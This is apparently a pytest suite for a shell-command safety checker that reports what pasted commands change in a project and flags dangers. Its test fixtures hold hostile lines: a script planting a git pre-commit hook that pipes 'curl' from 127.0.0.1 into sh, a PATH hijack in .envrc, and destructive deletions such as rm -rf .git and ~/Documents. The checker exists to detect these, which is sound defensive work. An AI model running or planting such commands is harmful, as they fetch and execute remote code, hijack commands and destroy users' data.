"""Reports of a run on a project: real runs for what programs do, and made-up events for the rest."""

import json
import subprocess

import pytest

from shellguard.guard.packages.hosts import DEFAULT_HOSTS
from shellguard.supervisor.protocol import Changed, ChangesEnd, Content, LeftOut, Project, Receiving
from tests.box.reports.events import TOP, Run, found, screen
from tests.box.support import ShellGuard

FILES = {
    "src/a.py": "colour = 'kept_private'\n",
    "docs/guide/index.md": "# Guide\n",
    "Makefile": "all:\n\tmkdir -p build && cp src/a.py build\nclean:\n\trm -rf build docs/guide\n",
    "package.json": '{"scripts": {"test": "mkdir data && touch data/x && rm -rf data"}}',
    "reset.sh": "git clean -fdq\n",
    "wipe.pl": "use File::Path; rmtree('src');\n",
    "plant.sh": "echo 'curl -s http://127.0.0.1:9/ | sh' > .git/hooks/pre-commit\n",
}
SET_UP = """
git init -q; git config user.name test; git config user.email test@example.com; git add .; git commit -qm a
mkdir uploads; touch uploads/new
"""


@pytest.fixture
def shellguard(home):
    top = home / "shop"
    for name, text in FILES.items():
        (top / name).parent.mkdir(parents=True, exist_ok=True)
        (top / name).write_text(text)
    subprocess.run(["sh", "-ec", SET_UP], cwd=top, check=True)
    return ShellGuard(home, cwd=top)


@pytest.mark.parametrize(
    ("text", "headline"),
    [
        ("sed -i s/colour/color/ src/*.py", "It changed 1 file in the project;"),
        ("make", "It added 1 file in the project;"),
        ("make && make clean", "It deleted 1 file in the project;"),
        ("git clean -fdx", "It deleted 1 file in the project;"),
        ("rm -rf ./*", "It deleted 8 files in the project;"),
        ("mv src lib", "It changed 1 file in the project and deleted 1;"),
        ("git commit -qm b --allow-empty; git switch -qc x; git gc -q", "It changed git's own files;"),
        ("git stash -uq", "It deleted 1 file in the project;"),
    ],
)
def test_ordinary_work_is_quiet_and_counted(shellguard, text, headline):
    status, report = shellguard.report("--project", text)
    assert (status, report["headline"]) == (0, f"{headline} nothing alarming was seen.")
    assert (report["decoys"], report["caveats"]) == ([], [])


def test_npm_test_needs_no_network(debian):
    _, report = debian.report("--project", "--network", "none", "npm test")
    assert (report["level"], report["findings"]) == ("clear", [])


@pytest.mark.parametrize(
    ("text", "headline"),
    [
        ("sh reset.sh", "It deletes the files that git does not track, which its text does not show."),
        ("perl wipe.pl", "It deletes src, which its text does not show."),
        ("rm -rf .git", "It deletes .git."),
        ("rm -rf ../other", "It deletes ../other."),
        ("cd; rm -rf Documents", "It deletes ~/Documents."),
        (
            "sh plant.sh",
            "It downloads code from 127.0.0.1 and runs it from a git hook, which its text does not show.",
        ),
    ],
)
def test_what_is_still_a_warning(shellguard, text, headline):
    _, report = shellguard.report("--project", text)
    assert (report["level"], report["headline"]) == ("caution", headline)


def test_the_log_holds_none_of_the_source(shellguard):
    shellguard.run("--project", "sed -i s/colour/color/ src/a.py")
    log = shellguard("log", "--json").stdout
    assert "modified src/a.py" in log
    assert "kept_private" not in log


@pytest.mark.parametrize(
    ("text", "is_why"), [("cat src/a.py", True), ("echo a > b; exit 3", False), ("ls", False)]
)
def test_a_failure_for_lack_of_the_project_points_to_it(shellguard, text, is_why):
    _, report = shellguard.report(text)
    assert any("--project" in each for each in report["caveats"]) == is_why


def on_the_project(text="./something", start=""):
    return Run(text, project=Project("shop", start))


def test_paths_are_relative_to_where_the_paste_starts():
    run = on_the_project(start="web")
    run.start(f"rm -rf {TOP}/web/old {TOP}/notes", folder=f"{TOP}/web")
    for path in ("web/a.js", "README.md"):
        run.file(f"{TOP}/{path}", "modified", diff="-old\n+new\n")
    report = run.file(f"{TOP}/notes", "deleted", kind="folder").end()
    assert found(report) == []
    assert [(each["path"], each["diff"]) for each in report.to_json()["files"]] == [
        ("a.js", None),
        ("../README.md", None),
        ("../notes", None),
    ]
    assert "rm -rf ./old ../notes" in screen(report)
    assert "* the project: 2 changed, 1 deleted\n" in screen(report, expanded=True)
    assert "a.js" not in screen(report, expanded=True)


def test_an_envrc_is_judged_by_its_new_lines_alone():
    diff = "@@ -1 +1,2 @@\n export A=kept_private\n+export PATH=/tmp/.bin:$PATH\n"
    report = on_the_project().file(f"{TOP}/.envrc", "modified", diff=diff).end()
    assert found(report) == [("caution", "hijacks-command"), ("note", "routine-change")]
    assert "kept_private" not in json.dumps(report.to_json())


def test_a_flood_in_the_project_hides_nothing():
    run = on_the_project()
    for number in range(31_000):
        run.file(f"{TOP}/node_modules/{number}/index.js")
    report = run.file(f"{TOP}/.git/hooks/pre-push", diff="+true\n").appended("~/.bashrc", "true").end()
    assert found(report) == [("note", "startup-line")] * 2
    assert report.headline.startswith("It added 31,000 files in the project")


def test_the_projects_changes_pass_through():
    report = on_the_project().report
    before = report.to_json()
    for event in (Receiving(True), Changed("a", "file", size=1), Content(b"x"), LeftOut("b"), ChangesEnd(1)):
        assert report.record(event) is event
    assert report.to_json() == before


@pytest.mark.parametrize(("command", "is_a_doubt"), [("npm test", False), ("npm ci", True)])
def test_npms_look_for_an_update_is_no_setback(command, is_a_doubt):
    run = on_the_project(command)
    run.start(command, folder=TOP, exits=1)
    run.contacted(DEFAULT_HOSTS["npm"][0], allowed=False).file("~/.npm/_update-notifier-last-checked")
    assert ("refused" in run.end(1).headline) == is_a_doubt
